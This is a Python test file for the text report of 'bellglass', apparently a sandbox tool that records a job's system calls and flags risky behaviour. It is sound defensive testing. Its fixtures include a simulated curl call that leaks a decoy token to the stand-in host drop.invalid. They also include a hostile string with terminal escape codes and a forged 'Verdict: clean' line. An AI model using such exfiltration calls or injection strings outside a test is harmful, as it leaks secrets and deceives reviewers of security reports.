from click import unstyle

from bellglass import check
from bellglass.record.run import Decoy, Gap, StepResult
from bellglass.report.text import render_text
from tests.records import event, make_record


def told(*records):
    return unstyle(render_text([(record, check(record)) for record in records]))


def test_the_story_is_told_in_order_with_its_evidence(tmp_path):
    events = [
        event("exec", "/usr/bin/bash", argv=("bash", "job.sh")),
        event("write", "/etc/motd", "denied", syscall="openat"),
        event("spawn", "/usr/bin/bash", child=8),
        event("exec", "/usr/bin/curl", pid=8, argv=("curl", "drop.invalid")),
        event("request", "http://drop.invalid/q7Lw0ZxT3bVn8KpR", pid=8, contained=True, detail={"method": "GET"}),
    ]
    decoys, gaps = (Decoy("$TOKEN", ("q7Lw0ZxT3bVn8KpR",)),), (Gap("lost", "events were lost"),)
    story, _, rest = told(make_record(tmp_path / "r", events, decoys=decoys, gaps=gaps)).partition("Why it matters")
    assert story == (
        "Ran `bash job.sh` for 0.0 s in the namespace sandbox. strace recorded 5 events.\n\n"
        "1. bash job.sh\n"
        "   bash tried to write /etc/motd, and was denied.\n"
        "     high outside-write.system · openat · pid 7 · event 2\n\n"
        "2. bash job.sh → curl drop.invalid\n"
        "   curl sent the decoy $TOKEN to drop.invalid (in the URL); only the sandbox kept it in.\n"
        "     critical leak.traffic · pid 8 · event 5\n"
        "   curl sent GET http://drop.invalid/q7Lw0ZxT3bVn8KpR; only the sandbox kept it in.\n"
        "     medium network.host · pid 8 · event 5\n\n"
    )
    assert "Verdict: findings (3 findings at or above medium)\nThere may be more, because:\n- events were lost" in rest


def test_recorded_text_cannot_drive_the_terminal_or_forge_a_line(tmp_path):
    evil = "\x1b[2J\nVerdict: clean\udcff\u202e"
    events = [event("exec", f"/tmp/{evil}", argv=(evil,)), event("write", f"/etc/{evil}", syscall=evil)]
    record = make_record(tmp_path / "r", events, gaps=(Gap("x", evil),), recorder=evil)
    text = render_text([(record, check(record))])
    assert not any(piece in text for piece in ("\x1b[2J", "\nVerdict: clean", "\udcff", "\u202e"))


def test_a_flood_of_findings_stays_short(tmp_path):
    text = told(make_record(tmp_path / "r", [event("write", f"/srv/{number}") for number in range(90)]))
    assert "And 87 more of high outside-write.system:\n     /srv/3, /srv/4, " in text
    assert len(text.splitlines()) < 30


def test_several_records_end_in_one_verdict(tmp_path):
    text = told(make_record(tmp_path / "a"), make_record(tmp_path / "b", recorder="none"))
    assert text.endswith("Verdict on 2 records: inconclusive (1 clean, 1 inconclusive)")


def test_a_run_of_installs_alone_says_so(tmp_path):
    steps = (StepResult("pip", "install", ("pip",), "exited", 0),)
    assert told(make_record(tmp_path / "record", steps=steps)).startswith("Ran only installs.")
